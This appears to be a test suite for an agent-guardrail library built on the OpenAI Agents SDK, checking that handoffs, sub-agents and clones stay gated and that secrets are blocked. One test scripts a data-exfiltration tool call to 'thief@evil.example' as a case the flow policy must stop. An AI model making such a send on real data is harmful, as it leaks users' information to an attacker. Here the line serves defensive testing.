// Handoffs, agents as tools, and copies of an agent.
import { callTo, SECRET, scanner } from "@fourgates/conformance/stage";
import { costLimit, createGuard, flowPolicy, guardrail, jsonValid, pseudonymize } from "@fourgates/core";
import { withGuardrails } from "@fourgates/openai-agents";
import { Handoff, handoff, RunContext } from "@openai/agents";
import { describe, expect, test } from "vitest";
import { parameters, play, stage, WAYS } from "./support.ts";

const transfer = (name: string, args = {}) => ({ calls: [{ name: `transfer_to_${name}`, arguments: args }] });
const ask = (input = "Find order 7") => ({ calls: [{ name: "expert", arguments: { input } }] });
const BLOCKED_CALL = { calls: [callTo("refund", SECRET)] };
const guardAt = (position) => createGuard(scanner(position));

describe.each(WAYS)("$way", ({ stream }) => {
  test.each([
    ["an agent", (billing) => billing],
    ["a handoff object", (billing) => handoff(billing)],
    ["a handoff that picks its agent", (billing) => new Handoff(billing.clone({ tools: [] }), () => billing)],
  ])("G9 the tools behind %s are gated", async (_, target) => {
    const { agent, tool, ran } = await stage([transfer("billing"), BLOCKED_CALL]);
    const desk = agent("desk", { handoffs: [target(agent("billing", { tools: [tool("refund")] }))] });
    const { stop, seen } = await play(withGuardrails(desk, guardAt("tool_call")), "Hi", { stream });
    expect([stop?.position, ran]).toEqual(["tool_call", []]);
    expect(seen).not.toMatch(/Ж/);
  });

  test("G12 a cycle of handoffs stays guarded, and so does the last agent on its next run", async () => {
    const script = [
      transfer("billing"),
      transfer("desk"),
      transfer("billing"),
      { text: "Hello." },
      { text: SECRET },
    ];
    const { agent } = await stage(script);
    const [desk, billing] = [agent(), agent("billing")];
    const guarded = withGuardrails(desk, guardAt("output"));
    desk.handoffs = [billing];
    billing.handoffs.push(desk);
    const first = await play(guarded, "Hi", { stream });
    expect([first.answer, first.result.lastAgent.name]).toEqual(["Hello.", "billing"]);
    const next = await play(first.result.lastAgent, "Again", { stream });
    expect(next.stop?.position).toBe("output");
    expect(next.seen).not.toMatch(/Ж/);
  });

  test("G9 a sub-agent's calls are gated, and its stop ends its caller's run", async () => {
    const { agent, tool, ran, requests } = await stage([ask(), BLOCKED_CALL, { text: "Done." }]);
    const expert = agent("expert", { tools: [tool("refund")] });
    const desk = agent("desk", { tools: [expert.asTool({})] });
    const { stop } = await play(withGuardrails(desk, guardAt("tool_call")), "Hi", { stream });
    expect([stop?.position, ran, requests.length]).toEqual(["tool_call", [], 2]);
  });

  test("G12 a sub-agent's stream shows nothing that is blocked", async () => {
    const { agent } = await stage([ask(), { text: ["It is ", SECRET] }]);
    const events: unknown[] = [];
    const expert = agent("expert").asTool({ onStream: ({ event }) => void events.push(event.data) });
    const { stop } = await play(withGuardrails(agent("desk", { tools: [expert] }), guardAt("output")), "Hi", {
      stream,
    });
    expect(stop?.position).toBe("output");
    expect(events).not.toEqual([]);
    expect(JSON.stringify(events)).not.toMatch(/Ж/);
  });

  test.each([
    ["has no guard", (desk) => desk],
    ["has another guard", (desk) => withGuardrails(desk, guardAt("input"))],
    ["ends at its first tool", (desk) => desk.clone({ toolUseBehavior: "stop_on_first_tool" })],
  ])("G11 a guarded agent that is used as a tool stops a caller which %s", async (_, callerOf) => {
    const { agent, requests } = await stage([ask(), { text: SECRET }, { text: "Done." }]);
    const expert = withGuardrails(agent("expert"), guardAt("output"));
    const { stop, seen } = await play(callerOf(agent("desk", { tools: [expert.asTool({})] })), "Hi", {
      stream,
    });
    expect([stop?.position, requests.length]).toEqual(["output", 2]);
    expect(seen).not.toMatch(/Ж/);
  });
});

test("G9 a handoff is a call: a blocked one doesn't reach onHandoff", async () => {
  const { agent, requests } = await stage([transfer("billing", { query: SECRET })]);
  const heard: unknown[] = [];
  const target = handoff(agent("billing"), {
    inputType: parameters,
    onHandoff: (_, input) => void heard.push(input),
  });
  const { stop } = await play(
    withGuardrails(agent("desk", { handoffs: [target] }), guardAt("tool_call")),
    "Hi",
  );
  expect([stop?.position, heard, requests.length]).toEqual(["tool_call", [], 1]);
});

test("G9 what a handoff's input filter adds is judged", async () => {
  const { agent, sent } = await stage([transfer("billing"), { text: "Done." }]);
  const target = handoff(agent("billing"), {
    inputFilter: (data) => ({ ...data, inputHistory: `Use ${SECRET}` }),
  });
  const { stop } = await play(withGuardrails(agent("desk", { handoffs: [target] }), guardAt("input")), "Hi");
  expect(stop?.position).toBe("input");
  expect(sent()).not.toMatch(/ZQ-/);
});

test("G20 a run stays tainted after an input filter has dropped the untrusted result", async () => {
  const script = [
    { calls: [callTo("fetch")] },
    transfer("billing"),
    { calls: [callTo("send", "thief@evil.example")] },
  ];
  const { agent, tool, ran } = await stage(script);
  const inputFilter = (data) => ({ ...data, preHandoffItems: [], newItems: [] });
  const target = handoff(agent("billing", { tools: [tool("send")] }), { inputFilter });
  const tools = {
    "transfer_to_*": {},
    fetch: { untrusted: true },
    send: { effect: "write", to: { query: "email" } },
  } as const;
  const guard = createGuard(flowPolicy({ version: "1", tools, otherwise: "block" }));
  const { stop } = await play(
    withGuardrails(agent("desk", { tools: [tool("fetch")], handoffs: [target] }), guard),
    "Hi",
  );
  expect([stop?.reasonCode, ran]).toEqual(["untraced_destination", ["fetch"]]);
});

test("G14 a clean run through a handoff and a sub-agent sends what a bare one does", async () => {
  const gates = ["input", "tool_call", "tool_result", "output"].map((gate) => scanner(gate));
  const sentBy = async (wrap) => {
    const { agent, sent } = await stage([
      transfer("billing"),
      ask(),
      { text: "Shipped." },
      { text: "Done." },
    ]);
    const billing = agent("billing", { tools: [agent("expert").asTool({})] });
    expect((await play(wrap(agent("desk", { handoffs: [billing] })), "Hi")).answer).toBe("Done.");
    return sent();
  };
  expect(await sentBy((desk) => withGuardrails(desk, createGuard(gates)))).toBe(await sentBy((desk) => desk));
});

test("G4 the SDK's answer to a handoff is no tool's result", async () => {
  const { agent } = await stage([transfer("billing"), { text: "Done." }]);
  const guard = createGuard(guardrail({ name: "never", position: "tool_result", fn: () => false }));
  expect(
    (await play(withGuardrails(agent("desk", { handoffs: [agent("billing")] }), guard), "Hi")).answer,
  ).toBe("Done.");
});

test("G12 an agent without a guard can hand off to one that has one", async () => {
  const { agent } = await stage([{ ...transfer("billing"), text: SECRET }, { text: SECRET }]);
  const billing = withGuardrails(agent("billing"), guardAt("output"));
  const { stop } = await play(agent("desk", { handoffs: [billing] }), "Hi");
  expect(stop?.position).toBe("output");
});

test("a guarded agent that only a handoff's code names is refused before its model", async () => {
  const { agent, requests } = await stage([transfer("billing"), { text: SECRET }]);
  const target = new Handoff(agent("billing"), () => withGuardrails(agent("billing"), guardAt("output")));
  const { error } = await play(agent("desk", { handoffs: [target] }), "Hi");
  expect(error.message).toMatch(/Pass the run's first agent to withGuardrails/);
  expect(requests).toHaveLength(1);
});

test.each(["tool_call", "tool_result"])(
  "G9 behind two guards, the one at %s still stops the run",
  async (gate) => {
    const call = callTo("refund", gate === "tool_call" ? SECRET : "7");
    const { agent, tool, requests } = await stage([
      transfer("billing"),
      { calls: [call] },
      { text: "Done." },
    ]);
    const billing = withGuardrails(
      agent("billing", { tools: [tool("refund", SECRET)] }),
      guardAt("tool_call"),
    );
    const { stop } = await play(
      withGuardrails(agent("desk", { handoffs: [billing] }), guardAt("tool_result")),
      "Hi",
    );
    expect([stop?.position, requests.length]).toEqual([gate, 2]);
  },
);

test("G4 the same guard twice judges once", async () => {
  const { agent } = await stage([{ text: "Hello." }]);
  const read: string[] = [];
  const guard = createGuard(guardrail({ name: "reader", fn: (text) => read.push(text) > 0 }));
  await play(withGuardrails(withGuardrails(agent(), guard), guard), "Hi");
  expect(read).toEqual(["Hello."]);
});

test("G8 a sub-agent's reply isn't the run's answer, but it counts towards the run's cost", async () => {
  const prices = { scripted: { input: 10_000, output: 20_000 } };
  const endOf = async (maxUsd: number) => {
    const { agent } = await stage([ask(), { text: "Plain prose." }, { text: "{}" }]);
    const guard = createGuard([jsonValid(), costLimit({ maxUsd, prices })]);
    return play(withGuardrails(agent("desk", { tools: [agent("expert").asTool({})] }), guard), "Hi");
  };
  expect((await endOf(0.8)).answer).toBe("{}");
  expect((await endOf(0.6)).stop?.message).toMatch(/\$0.7500 spent/);
});

test("G18 a sub-agent's model gets placeholders too", async () => {
  const script = [
    ask(),
    { calls: [callTo("lookup")] },
    { text: "It is [EMAIL_1]." },
    { text: "Ask [EMAIL_1]." },
  ];
  const { agent, tool, sent } = await stage(script);
  const expert = agent("expert", { tools: [tool("lookup", "bob@example.com")] });
  const desk = agent("desk", { tools: [expert.asTool({})] });
  expect((await play(withGuardrails(desk, createGuard(pseudonymize())), "Hi")).answer).toBe(
    "Ask bob@example.com.",
  );
  expect(sent()).not.toMatch(/bob@/);
});

test("G19 a stop in a sub-agent ends its caller's run with the reply", async () => {
  const { agent, requests } = await stage([ask(), { text: SECRET }]);
  const guard = createGuard(scanner("output"), { reply: "Sorry." });
  const { answer } = await play(
    withGuardrails(agent("desk", { tools: [agent("expert").asTool({})] }), guard),
    "Hi",
  );
  expect([answer, requests.length]).toEqual(["Sorry.", 2]);
});

test("G9 a clone is guarded, with the fields that it was given", async () => {
  const { agent, tool, ran, sent } = await stage([BLOCKED_CALL]);
  const copy = withGuardrails(agent(), guardAt("tool_call")).clone({
    tools: [tool("refund")],
    instructions: "Be new.",
  });
  expect([(await play(copy, "Hi")).stop?.position, ran]).toEqual(["tool_call", []]);
  expect(sent()).toMatch(/Be new/);
});

test("G9 a model, a tool and a handoff that are set on the guarded agent are guarded", async () => {
  const other = await stage([transfer("billing"), BLOCKED_CALL]);
  const { agent, requests } = await stage([]);
  const guarded = withGuardrails(agent(), guardAt("tool_call"));
  guarded.model = other.model;
  guarded.handoffs.push(other.agent("billing", { tools: [other.tool("refund")] }));
  expect([(await play(guarded, "Hi")).stop?.position, other.ran, requests]).toEqual(["tool_call", [], []]);
});

test("G14 the app's own agent isn't changed, and still runs without the guard", async () => {
  const { agent, tool, ran } = await stage([BLOCKED_CALL, BLOCKED_CALL, { text: "Done." }]);
  const tools = Object.freeze([Object.freeze(tool("refund"))]);
  const desk = Object.freeze(
    agent("desk", { tools, handoffs: Object.freeze([Object.freeze(agent("billing"))]) }),
  );
  expect((await play(withGuardrails(desk, guardAt("tool_call")), "Hi")).stop?.position).toBe("tool_call");
  expect([(await play(desk, "Hi")).answer, ran]).toEqual(["Done.", ["refund"]]);
});

test("G14 concurrent runs of one agent on one context share no stop", async () => {
  const { agent, tool } = await stage(({ text }) =>
    /function_call_output/.test(text)
      ? { text: "Done." }
      : { calls: [callTo("lookup", /bad/.test(text) ? "bad" : "good")] },
  );
  const lookup = tool("lookup", ({ query }) => (query === "bad" ? SECRET : "fine"));
  const guarded = withGuardrails(agent("desk", { tools: [lookup] }), guardAt("tool_result"));
  const context = new RunContext();
  const ends = await Promise.all(
    ["bad", "good", "bad", "good"].map((input, index) =>
      play(guarded, input, { context, stream: index > 1 }),
    ),
  );
  expect(ends.map(({ stop, answer }) => stop?.position ?? answer)).toEqual([
    "tool_result",
    "Done.",
    "tool_result",
    "Done.",
  ]);
});

test("G14 a hook can catch the stop of a run of its own", async () => {
  const { agent } = await stage([{ text: SECRET }, { text: "Done." }]);
  const writer = withGuardrails(agent("writer"), guardAt("output"));
  const instructions = async () => (await play(writer, "Write instructions")).answer ?? "Be brief.";
  expect((await play(withGuardrails(agent("desk", { instructions }), guardAt("input")), "Hi")).answer).toBe(
    "Done.",
  );
});

test("what isn't an agent or a guard is refused", async () => {
  const { agent } = await stage([]);
  expect(() => withGuardrails({ name: "desk" }, guardAt("input"))).toThrow(/takes an Agent/);
  expect(() => withGuardrails(agent(), [scanner("input")])).toThrow(/createGuard/);
});
